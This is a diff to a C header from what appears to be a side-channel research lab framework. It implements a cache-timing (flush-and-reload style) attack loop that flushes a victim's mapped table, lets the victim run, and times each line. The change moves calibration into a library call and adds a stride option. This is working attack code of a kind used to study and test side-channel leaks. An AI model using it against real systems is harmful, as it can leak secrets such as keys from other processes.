@@ -1,13 +1,11 @@
 /* The loop of the attacks that map the victim's table: flush it, let the victim run, and time each
- * line. A record holds one 16-bit time for each line. The including file defines `measure`. */
+ * line. A record holds one 16-bit time for each line. The including file defines MEASURE. */
 #ifndef LEAKLAB_SHARED_TABLE_H
 #define LEAKLAB_SHARED_TABLE_H
 
 #include "leaklab_attack.h"
 
 #define MOST_LINES 1024
-
-LEAKLAB_INLINE uint64_t measure(const uint8_t *line);
 
 /* A window ends on time, whether or not the victim has finished. With none, the attack is
  * synchronous: it measures as soon as the victim answers. */
@@ -18,21 +16,6 @@ LEAKLAB_INLINE void run_victim(struct leaklab_client client, uint64_t window) {
   else
     leaklab_hand_over(client.box, LEAKLAB_VICTIM_SIDE);
   while (leaklab_timer() - start < window) leaklab_pause();
-}
-
-/* On a line of the attacker's own, so that nothing the victim does can reach the calibration. */
-static void calibrate(void) {
-  static struct leaklab_calibration trials;
-  static uint8_t own[4096] __attribute__((aligned(4096))) = {1};
-  for (size_t i = 0; i < LEAKLAB_CALIBRATION_TRIALS; i++) {
-    leaklab_flush(own);
-    const uint64_t miss = measure(own);
-    leaklab_load(own);
-    const uint64_t hit = measure(own);
-    trials.misses[i] = leaklab_saturate(miss);
-    trials.hits[i] = leaklab_saturate(hit);
-  }
-  leaklab_emit(&trials, sizeof trials);
 }
 
 /* A fresh order for each sample gives a prefetcher no pattern to learn. */
@@ -50,23 +33,24 @@ int main(int argc, char **argv) {
   (void)argc;
   static uint16_t record[MOST_LINES], order[MOST_LINES];
   const size_t offset = leaklab_option(argv, "offset", 0), lines = leaklab_option(argv, "lines", 1);
+  const size_t step = leaklab_option(argv, "step", 1) * LEAKLAB_LINE;
   const uint64_t window = leaklab_option(argv, "window", 0);
   if (lines > MOST_LINES) leaklab_fail("the victim's table is too large to watch");
   const uint8_t *table =
-      (const uint8_t *)leaklab_map("victim", O_RDONLY, offset + lines * LEAKLAB_LINE) + offset;
+      (const uint8_t *)leaklab_map("victim", O_RDONLY, offset + (lines - 1) * step + 1) + offset;
 
   const struct leaklab_client client = leaklab_connect(argv);
-  calibrate();
+  leaklab_calibrate(MEASURE);
   for (uint64_t sample = 0; sample < client.samples; sample++) {
     leaklab_next_input(client);
     shuffle(order, lines);
-    for (size_t i = 0; i < lines; i++) leaklab_flush(table + (size_t)order[i] * LEAKLAB_LINE);
+    for (size_t i = 0; i < lines; i++) leaklab_flush(table + order[i] * step);
     run_victim(client, window);
     for (size_t i = 0; i < lines; i++)
-      record[order[i]] = leaklab_saturate(measure(table + (size_t)order[i] * LEAKLAB_LINE));
+      record[order[i]] = leaklab_saturate(MEASURE(table + order[i] * step));
     leaklab_emit(record, lines * sizeof *record);
   }
-  calibrate();
+  leaklab_calibrate(MEASURE);
   return 0;
 }
 
